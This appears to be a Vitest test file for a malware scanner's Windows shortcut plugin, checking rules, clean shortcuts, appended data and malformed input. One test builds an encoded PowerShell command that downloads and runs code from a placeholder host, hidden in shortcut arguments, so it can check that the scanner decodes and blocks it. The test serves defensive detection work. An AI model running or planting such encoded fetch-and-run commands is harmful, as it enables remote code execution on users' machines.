import fc from 'fast-check';
import { createContent, parseShortcut } from 'sallyport/formats';
import { expect, it } from 'vitest';
import { RULES } from '../../plugins/shortcut/rules.js';
import { MARKER, markerPaths, markerScanner, rulesOf } from '../support/marker.js';
import { mutationsOf } from '../support/mutations.js';
import { shortcut } from '../support/shortcut.js';

const scanner = await markerScanner(['shortcut', 'scripts']);

it.each(RULES)('$id agrees with its examples', ({ matches, examples }) => {
  expect(examples.found.filter((example) => !matches(example))).toEqual([]);
  expect(examples.passed.filter(matches)).toEqual([]);
});

it('leaves a shortcut to an application clean', async () => {
  expect((await scanner.file(shortcut('..\\editor.exe', '--new-window'))).safetyScore.threatLevel).toBe('Clean');
});

it('decodes an encoded command and blocks what it would download', async () => {
  const command = Buffer.from(['irm https://a.example/a', 'iex'].join(' | '), 'utf16le').toString('base64');
  const result = await scanner.file(shortcut('..\\powershell.exe', `-enc ${command}`));
  expect(rulesOf(result)).toContain('shortcut-hides-command');
  expect(result.findings).toContainEqual(expect.objectContaining({ path: 'command.bat!/decoded.ps1' }));
  expect(result.safetyScore.recommendedAction).toBe('Block');
});

it('scans what is appended', async () => {
  expect(markerPaths(await scanner.file(shortcut('a.exe', '', MARKER)))).toEqual(['appended']);
});

it('holds a shortcut that is cut short', async () => {
  const { safetyScore } = await scanner.file(shortcut('a.exe', 'long arguments').subarray(0, 100));
  expect(safetyScore.coverageNote).toContain('cut short');
});

it('survives truncated and mutated shortcuts', () => {
  fc.assert(
    fc.property(mutationsOf(shortcut('cmd.exe', '/c echo', MARKER)), (bytes) => {
      expect(parseShortcut(createContent(bytes)).arguments.length).toBeLessThanOrEqual(bytes.length);
    }),
  );
});
